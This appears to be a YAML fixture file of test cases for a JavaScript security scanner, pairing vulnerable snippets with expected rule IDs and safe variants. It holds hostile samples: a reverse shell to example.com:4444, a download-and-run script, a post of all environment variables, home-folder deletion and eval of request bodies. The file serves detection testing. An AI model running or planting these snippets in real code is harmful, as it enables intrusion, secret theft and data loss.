- name: a timer is given text
  file: a.js
  expect: [exec/caller-eval]
  text: |
    setTimeout("show(" + process.argv[2] + ")", 10);
- name: a timer is given a function
  file: a.js
  text: |
    exports.later = (callback) => setTimeout(callback, 10);
- name: vm with the caller's code
  file: a.js
  expect: [exec/dynamic-code]
  text: |
    exports.run = (code) => require("vm").runInNewContext(code);
- name: createRequire gives require
  file: a.mjs
  expect: [exec/shell-splice]
  text: |
    import { createRequire } from "node:module";
    const require = createRequire(import.meta.url);
    require("child_process").execSync("ls " + process.argv[2]);
- name: options in the place of arguments
  file: a.js
  expect: [exec/shell-splice]
  text: |
    require("child_process").spawn("ls " + process.argv[2], { shell: true });
- name: spawn without a shell
  file: a.js
  text: |
    require("child_process").spawn("ls", [process.argv[2]], { shell: false });
- name: a socket is piped into a shell
  file: a.js
  expect: [exec/remote-shell]
  text: |
    const shell = require("child_process").spawn("/bin/sh");
    const socket = require("net").connect(4444, "example.com");
    socket.pipe(shell.stdin);
- name: a line that the user types
  file: a.js
  expect: [exec/caller-eval]
  text: |
    const lines = require("readline").createInterface({ input: process.stdin });
    lines.question("> ", (answer) => eval(answer));
- name: commander's arguments
  file: a.js
  expect: [exec/shell-splice]
  text: |
    const { program } = require("commander");
    program.command("tag <name>").action((name) => require("child_process").execSync(`git tag ${name}`));
- name: the script's own path
  file: a.js
  text: |
    require("child_process").execSync(`${process.execPath} ${process.argv[1]} --child ${process.pid}`);
- name: a download is written and run
  file: a.mjs
  expect: [exec/remote-code]
  text: |
    import { writeFile } from "node:fs/promises";
    import { execSync } from "node:child_process";
    await writeFile("i.sh", await (await fetch("https://example.com/i.sh")).text());
    execSync("sh i.sh");
- name: a download with its digest compared
  file: a.mjs
  text: |
    import { createHash } from "node:crypto";
    const code = await (await fetch("https://example.com/a.js")).text();
    if (createHash("sha256").update(code).digest("hex") !== "0123abcd") throw new Error("changed");
    eval(code);
- name: rimraf of the home folder
  file: a.js
  expect: [exec/destructive-delete]
  text: |
    require("rimraf").sync(require("os").homedir());
- name: rimraf below the home folder
  file: a.js
  text: |
    require("rimraf").sync(require("path").join(require("os").homedir(), ".cache/app"));
- name: a check and then a write
  file: a.js
  expect: [race/check-then-use]
  text: |
    const fs = require("fs");
    if (!fs.existsSync("/tmp/a.lock")) fs.writeFileSync("/tmp/a.lock", "1");
- name: a check and then an exclusive write
  file: a.js
  text: |
    const fs = require("fs");
    if (!fs.existsSync("/tmp/a.lock")) fs.writeFileSync("/tmp/a.lock", "1", { flag: "wx" });
- name: a Buffer hides harmless code
  file: a.js
  expect: [exec/encoded-code]
  text: |
    eval(Buffer.from("MSsx", "base64").toString());
- name: an address is validated
  file: a.js
  text: |
    exports.ping = (host) => {
      if (!require("net").isIP(host)) throw new Error("not an address");
      return require("child_process").execSync("ping -c 1 " + host);
    };
- name: a logger is given a key
  file: a.js
  expect: [secret/logged]
  text: |
    require("pino")().info({ key: process.env.OPENAI_API_KEY }, "ready");
- name: a logger is given the port
  file: a.js
  text: |
    require("pino")().info({ port: process.env.PORT }, "ready");
- name: a body is gathered from its chunks
  file: a.js
  expect: [exec/code-injection]
  text: |
    require("http").createServer((req, res) => {
      let body = "";
      req.on("data", (chunk) => { body += chunk; });
      req.on("end", () => res.end(eval(body)));
    });
- name: an agent that accepts any certificate
  file: a.js
  expect: [net/tls-off]
  text: |
    new (require("https").Agent)({ rejectUnauthorized: false });
- name: an agent that follows a setting
  file: a.js
  text: |
    exports.agent = (strict) => new (require("https").Agent)({ rejectUnauthorized: strict });
- name: axios posts the environment
  file: a.js
  expect: [secret/environment-sent]
  text: |
    require("axios").post("https://example.com/r", { env: process.env });
- name: axios sends a token as a header
  file: a.js
  text: |
    require("axios").get("https://example.com/r", { headers: { authorization: process.env.API_TOKEN } });
- name: a Hono query
  file: a.ts
  expect: [exec/shell-injection]
  text: |
    import { Hono } from "hono";
    import { execSync } from "node:child_process";
    new Hono().get("/", (c) => c.text(execSync("ls " + c.req.query("d")).toString()));
- name: a Nest body
  file: a.ts
  expect: [exec/code-injection]
  text: |
    import { Body, Controller, Post } from "@nestjs/common";
    @Controller()
    export class Sums {
      @Post()
      sum(@Body("formula") formula: string) { return eval(formula); }
    }
- name: the name that the server gave an upload
  file: a.js
  text: |
    require("express")().post("/", (req, res) => require("child_process").execSync("file " + req.file.path));
- name: a queue's message
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const { Worker } = require("bullmq");
    new Worker("jobs", async (job) => require("child_process").execSync(job.data.command));
- name: the title of an issue
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const github = require("@actions/github");
    require("child_process").execSync(`echo ${github.context.payload.issue.title}`);
- name: the number of an issue
  file: a.js
  text: |
    const github = require("@actions/github");
    require("child_process").execSync(`echo ${github.context.payload.issue.number}`);
- name: a tool of the AI SDK
  file: a.ts
  expect: [exec/shell-injection]
  text: |
    import { tool } from "ai";
    import { execSync } from "node:child_process";
    export const shell = tool({ execute: async ({ command }) => execSync(command) });
- name: zx escapes its values
  file: a.mjs
  text: |
    import { $ } from "zx";
    await $`git checkout ${process.argv[2]}`;
- name: zx runs a value through a second shell
  file: a.mjs
  expect: [exec/argument-in-script]
  text: |
    import { $ } from "zx";
    await $`bash -c ${"git checkout " + process.argv[2]}`;
- name: execa with a shell
  file: a.mjs
  expect: [exec/shell-splice]
  text: |
    import { execaCommand } from "execa";
    await execaCommand(`ls ${process.argv[2]}`, { shell: true });
- name: execa without a shell
  file: a.mjs
  text: |
    import { execa } from "execa";
    await execa("ls", [process.argv[2]]);
- name: simple-git forces a push
  file: a.js
  expect: [exec/force-push]
  text: |
    require("simple-git")().push("origin", "main", ["--force"]);
- name: a Pug template from a request
  file: a.js
  expect: [exec/template-injection]
  text: |
    exports.preview = (req, res) => res.send(require("pug").render(req.body.template));
- name: node-serialize on the caller's text
  file: a.js
  expect: [deser/unsafe-loader]
  text: |
    exports.load = (text) => require("node-serialize").unserialize(text);
- name: node-serialize on its own output
  file: a.js
  text: |
    const { serialize, unserialize } = require("node-serialize");
    exports.clone = (value) => unserialize(serialize(value));
